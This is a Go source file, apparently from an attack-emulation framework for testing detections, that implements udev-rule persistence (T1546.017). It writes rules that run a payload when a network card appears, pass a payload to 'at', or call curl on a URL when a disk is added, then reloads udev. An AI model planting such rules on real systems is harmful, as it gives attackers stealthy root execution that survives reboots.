package technique

import "github.com/postmortem/postmortem/internal/proving/stage"

var udevRule = &Technique{
	Name: "udev_rule", Stage: stage.Persistence, ID: "T1546.017", Needs: Root,
	Twin: "A rule that names disks or tunes a network card",
	Variations: []Variation{
		{Is: "run when a network card appears", Do: func(a *Act) { addRule(a, "/etc", `SUBSYSTEM=="net", RUN+="`+a.payload()+`"`) }},
		{Is: "handed to at, among the packaged rules", Do: func(a *Act) {
			addRule(a, "/usr/lib", `KERNEL=="random", RUN+="/usr/bin/at -f `+a.payload()+` now"`)
		}},
		{Is: "a command inline, as a helper program", Do: func(a *Act) {
			addRule(a, "/etc", `SUBSYSTEM=="block", PROGRAM="/usr/bin/curl -fsS `+a.url()+`"`)
		}},
	},
}

func addRule(a *Act, prefix, rule string) {
	a.write(prefix+"/udev/rules.d/"+a.Number(10, 99)+"-"+a.name()+".rules", 0o644, `ACTION=="add", `+rule+"\n")
	a.run("udevadm control --reload")
}
